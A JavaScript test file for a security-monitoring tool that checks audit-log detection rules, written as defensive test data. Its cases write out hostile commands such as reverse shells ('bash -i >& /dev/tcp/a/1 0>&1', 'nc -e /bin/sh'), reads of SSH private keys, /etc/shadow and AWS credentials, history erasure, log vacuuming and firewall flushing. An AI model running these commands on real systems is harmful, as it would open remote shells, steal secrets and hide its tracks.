import { readFileSync } from 'node:fs';
import fc from 'fast-check';
import t from 'tap';
import { LOOPBACK_REFUSED } from '../../sidecar/evidence/gaps.js';
import { loadDetectors } from '../../sidecar/review/check/detectors.js';
import { rulesOfText } from '../../sidecar/review/check/recorder/builtins.js';
import { loadRecorder } from '../../sidecar/review/check/recorder/detector.js';
import { RULES } from '../../sidecar/review/check/recorder/rules.js';
import { builtInRules } from '../../sidecar/review/check/sigma/load.js';
import { checkRun } from '../../sidecar/review/present/check/check.js';
import { at, record } from '../fixtures/engagement.js';
import { gapOf, iso, LOGIN_UID, Volume } from '../fixtures/evidence.js';
import { holds } from '../fixtures/property.js';
import { openReview, processOf } from '../fixtures/review.js';

const PAGE = readFileSync(new URL('../../docs/rules.md', import.meta.url), 'utf8');
const AT_FDCWD = 'ffffff9c';
const CALLS = { kill: 62, tgkill: 234, ptrace: 101, rename: 82, symlink: 88, chmod: 90, mount: 165, ioUring: 425 };
const NO_LOGIN = 2 ** 32 - 1;

async function flagsOf(folder) {
  const review = await openReview(folder);
  return checkRun(review, loadDetectors({})(review.subject)).checker.flags.list;
}

/** Each case is a session of one run: `[name, its audit lines, the rules that it raises]`. */
async function raises(t, cases) {
  const volume = new Volume(t.testdir());
  cases.forEach(([, linesOf], index) => {
    let time = at(index + 0.1);
    const process = (pid, more) => processOf(index + 1, (index + 1) * 100 + pid, more);
    const audit = linesOf({ process, ses: index + 1, now: () => (time += 10) });
    record(volume, {
      session: `s${index}`,
      command: 'x',
      from: index,
      to: index + 0.9,
      auditSession: index + 1,
      audit,
    });
  });
  const flags = await flagsOf(`${volume.folder}/run1`);
  const rulesOf = (index) => flags.filter(({ session }) => session === `run1/s${index}`).map(({ rule }) => rule.id);
  t.strictSame(
    cases.map(([name], index) => `${name}: ${rulesOf(index).sort().join(' ')}`),
    cases.map(([name, , rules = '']) => `${name}: ${rules}`),
  );
}

/** A case that runs one command, whose arguments are split at spaces. */
const running = ([line, rules]) => [
  line,
  ({ process, now }) => [
    process(0).exec(now(), ['bash', '-c', 'x']),
    process(1, { exe: `/usr/bin/${line.split(' ')[0]}` }).exec(now(), line.split(' ')),
  ],
  rules,
];

t.test('docs/rules.md has each built-in rule, with its level and techniques', async (t) => {
  const rules = [...Object.values(RULES), ...builtInRules(false).map(({ rule }) => rule)];
  const rows = new Set(rules.map(({ id, level, techniques }) => `| \`${id}\` | ${level} | ${techniques.join(', ')} |`));
  t.strictSame(PAGE.match(/^\| `\S+` \| (?:low|medium|high) \|[^|]*\|/gm).sort(), [...rows].sort());
  t.strictSame(
    rules.filter(({ id, level }) => id.startsWith('conduct.') && level === 'high'),
    [],
  );
});

t.test('each tool on that page raises its rule', async (t) => {
  const rows = [...PAGE.matchAll(/^\| `(conduct\.tool\.\S+)` \|.*\| (.*) \|$/gm)];
  const tools = rows.flatMap(([, rule, names]) => names.split(', ').map((name) => [name.replace('\\*', 'zip'), rule]));
  t.ok(tools.length > 150);
  const volume = new Volume(t.testdir());
  const audit = [['bash'], ...tools].map(([name], index) =>
    processOf(1, 100 + index, { exe: `/usr/bin/${name}` }).exec(at(1 + index / 100), [name]),
  );
  record(volume, { from: 0, to: 9, command: 'x', auditSession: 1, audit });
  const found = (await flagsOf(volume.folder)).flatMap(({ rule, details }) =>
    [...details.keys()].map((name) => [name, rule.id]),
  );
  t.strictSame(found, tools);
});

t.test('commands are told from those that only resemble them', (t) =>
  raises(
    t,
    [
      ['sshd -p 2222', 'recorder.login-service'],
      ['sshd -o Banner=x -D -e', 'recorder.login-service'],
      ['sshd -t -f /tmp/x'],
      ['dropbear -V'],
      ['ttyd bash', 'recorder.login-service'],
      ['nc -lvp 1 -e /bin/sh', 'conduct.listener recorder.login-service'],
      ['ncat --listen 1 --sh-exec bash -i', 'conduct.listener recorder.login-service'],
      ['nc -lvnp 4444', 'conduct.listener'],
      ['nc -e /bin/sh host 1', 'conduct.reverse-shell-tool'],
      ['socat EXEC:bash,pty TCP-L:1', 'recorder.login-service'],
      ['socat TCP-LISTEN:1 EXEC:sha256sum'],
      ['socat FILE:/dev/tty,raw TCP-LISTEN:1'],
      ['systemd-socket-activate -l 1 --inetd -a /usr/sbin/sshd -i', 'recorder.login-service'],
      ['tcpserver 0 1 /bin/sh -i', 'recorder.login-service'],
      ['tcpserver 0 1 sh serve.sh'],
      ['socat TCP-LISTEN:1,fork EXEC:/usr/sbin/sshd -i', 'recorder.login-service'],
      ['ncat -lk 1 -c sshd -i', 'conduct.listener recorder.login-service'],
      ['xinetd -f x', 'recorder.login-service'],
      ['ip a f lo', 'recorder.loopback'],
      ['ip addr del 127.0.0.1/8 dev lo', 'recorder.loopback'],
      ['ip route flush table local', 'recorder.loopback'],
      ['ifconfig lo 0.0.0.0', 'recorder.loopback'],
      ['ip addr del 10.0.0.5/32 dev lo'],
      ['ip addr flush dev eth0'],
      ['prlimit -p 7 -n8', 'recorder.process-limits'],
      ['prlimit --pid=7 --nofile'],
      ['prlimit --nofile=8 id'],
      ['renice 19 7', 'recorder.process-limits'],
      ['taskset -pc 0 7', 'recorder.process-limits'],
      ['taskset -p 7'],
      ['chrt -i -p 0 7', 'recorder.process-limits'],
      ['choom -p 7 -n 1000', 'recorder.process-limits'],
      ['strings /proc/7/environ', 'recorder.process-look'],
      ['lsof -p 7', 'recorder.process-look'],
      ['cat /proc/7/cgroup /proc/self/maps'],
      ['systemctl restart ssh.service', 'recorder.service'],
      ['systemctl status ssh'],
      ['service ssh stop', 'recorder.service'],
      ['service postgresql start'],
      ['pkill -9 sshd', 'recorder.service'],
      ['pkill sshuttle'],
      ['ip link set lo down', 'recorder.loopback'],
      ['ip -4 li se dev lo down', 'recorder.loopback'],
      ['ip -n other link set lo down'],
      ['ip link set eth0 down'],
      ['ifconfig lo down', 'recorder.loopback'],
      ['echo ip link set lo down'],
      ['ssh -fNL 1:a:2 host', 'conduct.tool.remote-service conduct.tunnel'],
      ['ssh -i key host -D 1080', 'conduct.tool.remote-service conduct.tunnel'],
      ['ssh host ls -R', 'conduct.tool.remote-service'],
      ['grep root /etc/shadow', 'conduct.password-hashes'],
      ['grep -r /etc/shadow notes'],
      ['cat /root/.ssh/id_rsa', 'conduct.private-key'],
      ['cat /root/.ssh/id_rsa.pub'],
      ['scp -i .ssh/id_rsa a b:'],
      ['cat .aws/credentials', 'conduct.credential-file'],
      ['crontab -l'],
      ['crontab -', 'conduct.scheduled'],
      ['journalctl --vacuum-time=1s', 'conduct.logs'],
      ['shred -u x', 'conduct.wipe'],
      ['iptables -F', 'conduct.firewall'],
      ['proxychains4 id', 'conduct.proxy'],
    ].map(running),
  ),
);

t.test('a signal is flagged by whom it was for', (t) => {
  const sending =
    (call, recipientOf) =>
    ({ process, ses, now }) => {
      const { pid = 5, auid = LOGIN_UID, oses = ses, name } = recipientOf(ses);
      const more = [['OBJ_PID', `opid=${pid} oauid=${auid} ouid=0 oses=${oses} ocomm="${name}"`]];
      const key = call === 'ptrace' ? 'aptl_trace' : 'aptl_signal';
      const login = process(0)
        .call(now(), 1, 'x', {})
        .replace(/^type=SYSCALL( \S+)/, `type=LOGIN$1 pid=${ses * 100} ses=${ses}\n$&`);
      return [login, process(1).call(now(), CALLS[call], key, { args: [5, 9, 9], more })];
    };
  return raises(t, [
    ['its wrapper', sending('kill', (ses) => ({ pid: ses * 100, name: 'wrapper' })), 'recorder.signal'],
    ['another wrapper', sending('kill', () => ({ oses: 99, name: 'wrapper' })), 'recorder.signal'],
    ["another wrapper's thread", sending('tgkill', () => ({ oses: 99, name: 'V8Worker' })), 'recorder.signal'],
    ['its own program of that name', sending('kill', () => ({ name: 'wrapper' }))],
    ['sshd', sending('kill', () => ({ auid: NO_LOGIN, name: 'sshd-session' })), 'recorder.signal'],
    ["the container's database", sending('kill', () => ({ auid: NO_LOGIN, name: 'postgres' }))],
    ['a debugger on its own program', sending('ptrace', () => ({ name: 'a.out' })), 'conduct.trace'],
  ]);
});

t.test('a change is flagged by where it lands, and who makes it', (t) => {
  const by =
    (argv, act, exe = `/usr/sbin/${argv[0]}`) =>
    ({ process, now }) => {
      const own = process(1, { exe });
      return [process(0).exec(now(), ['bash', '-c', 'x']), own.exec(now(), argv), act(own, now())];
    };
  const creating = (path) => (own, time) => own.create(time, path);
  const calling =
    (call, paths, args = []) =>
    (own, time) =>
      own.call(time, CALLS[call], 'aptl_fs', { paths, args });
  const ring = (entries) => calling('ioUring', [], [entries.toString(16)]);
  const chmod = (path, mode) => calling('chmod', [[path, 'NORMAL']], [AT_FDCWD, mode.toString(16)]);
  return raises(t, [
    ['a drop-in', by(['x'], creating('/etc/ssh/sshd_config.d/0.conf')), 'recorder.files'],
    ["vim's swap file", by(['x'], creating('/opt/aptl-capture/bin/.wrapper.swp'))],
    ['a neighbour', by(['x'], creating('/opt/aptl-capture-notes'))],
    ['a library', by(['x'], creating('/usr/local/lib/libstdc++.so.6')), 'recorder.login-files'],
    [
      'a link',
      by(
        ['x'],
        calling('symlink', [
          ['../etc', 'UNKNOWN'],
          ['/tmp/', 'PARENT'],
          ['/tmp/e', 'CREATE'],
        ]),
      ),
    ],
    ["an earlier session's link", by(['x'], creating('/tmp/e/ssh/sshrc')), 'recorder.files'],
    ['closing a folder above', by(['x'], chmod('/opt', 0o700)), 'recorder.files'],
    ['opening it', by(['x'], chmod('/opt', 0o777))],
    ['a mount', by(['x'], calling('mount', [['/etc/ssh', 'NORMAL']])), 'recorder.files'],
    ['an abstract socket', by(['x'], (own, time) => own.unix(time, 'connect', '\0aptl-capture-1a')), 'recorder.socket'],
    ['dpkg', by(['dpkg'], creating('/etc/pam.d/common-auth')), 'conduct.system-change'],
    ['dpkg, on sshd', by(['dpkg'], creating('/usr/sbin/sshd')), 'recorder.files'],
    ['a program that calls itself dpkg', by(['dpkg'], creating('/etc/passwd'), '/tmp/dpkg'), 'recorder.login-files'],
    ['dig', by(['dig'], ring(256)), 'recorder.io-uring-libuv'],
    ['node', by(['node'], ring(256), '/opt/node/bin/node'), 'recorder.io-uring-libuv'],
    ['node, with another ring', by(['node'], ring(8)), 'recorder.io-uring'],
    ['making a node', by(['x'], creating('/tmp/node'))],
    ['that node', by(['node'], ring(256), '/tmp/node'), 'recorder.io-uring'],
  ]);
});

t.test('an unrecorded login is high only if the sidecar was there', async (t) => {
  const volume = new Volume(t.testdir());
  const login = (ses, from) =>
    record(volume, {
      run: '_unrecorded',
      session: `ses-${ses}`,
      kind: 'unrecorded',
      auditSession: ses,
      from,
      to: from + 1,
      seal: { reason: 'unrecorded' },
    });
  const gap = (from, fields) =>
    volume.journal({ type: 'gap', ...gapOf(at(from), { to: iso(at(from + 2)), ...fields }) });
  record(volume, { from: 0, to: 100 });
  login(2, 10);
  gap(30, { source: 'terminal', reason: 'sidecar-down' });
  login(3, 31);
  login(4, 50);
  record(volume, { session: 'resumed', auditSession: 4, from: 52, to: 53 });
  gap(60, { source: 'packets', reason: 'no-canary', detail: 'a marker did not come through' });
  gap(70, { source: 'packets', reason: 'no-canary', detail: LOOPBACK_REFUSED });
  t.strictSame(
    (await flagsOf(`${volume.folder}/run1`)).map(({ rule, time }) => `${(time - at(0)) / 1000} ${rule.id}`),
    ['10 recorder.unrecorded-login', '31 recorder.away', '50 recorder.away', '70 recorder.loopback-gap'],
  );
});

t.test("loopback's gap is one flag, also while it goes on", async (t) => {
  const flagsWith = async (name, fields) => {
    const volume = new Volume(`${folder}/${name}`);
    const gap = { source: 'packets', reason: 'no-canary', detail: LOOPBACK_REFUSED };
    for (const ses of [1, 2])
      record(volume, { session: `s${ses}`, auditSession: ses, from: 0, to: 9, gaps: [gapOf(at(2), gap)] });
    if (fields) volume.journal({ type: 'gap', ...gapOf(at(2), { ...gap, ...fields }) });
    const review = await openReview(`${volume.folder}/run1`);
    const detector = loadRecorder()(review.subject);
    const early = [...detector.judge({ list: [] }, at(3))];
    return { early, flags: await flagsOf(`${volume.folder}/run1`) };
  };
  const folder = t.testdir({ ended: {}, open: {}, lacking: {} });
  for (const [name, to] of Object.entries({ ended: iso(at(4)), open: null })) {
    const { early, flags } = await flagsWith(name, { to });
    t.match(flags, { length: 1, 0: { session: null, rule: RULES.loopback } }, name);
    t.match(early, { length: 1, 0: { events: [{ ref: flags[0].events[0].ref }] } }, 'the same one, live');
  }
  t.equal((await flagsWith('lacking')).flags.length, 2, "the sessions' own count if the journal lacks it");
});

t.test("a step's text counts only where the shell would run it", async (t) => {
  const cases = {
    'conduct.history-off': [
      'unset HISTFILE',
      'id; export HISTFILE=/dev/null',
      'if x; then history -c; fi',
      "'set' +o history",
      'cat <<E\nx\nE\nHISTSIZE=0',
    ],
    'conduct.reverse-shell': ['bash -i >& /dev/tcp/a/1 0>&1', '(/bin/sh 2>&1 </dev/udp/a/1 &)'],
    '': [
      'echo unset HISTFILE',
      'echo "a; unset HISTFILE"',
      'id # ; history -c',
      "cat <<'E'\nunset HISTFILE\nE",
      'echo >/dev/tcp/a/1',
      "echo 'sh >&/dev/tcp/a/1'",
      'HISTSIZE=1000',
    ],
  };
  for (const [rule, texts] of Object.entries(cases))
    for (const text of texts) t.equal([...rulesOfText(text)].map(({ id }) => id).join(), rule, text);
  const text = fc.string({ unit: fc.constantFrom(...'a #\\\'"<>&;|()`\n') });
  holds(t, text, (word) => rulesOfText(word).size === 0);
});
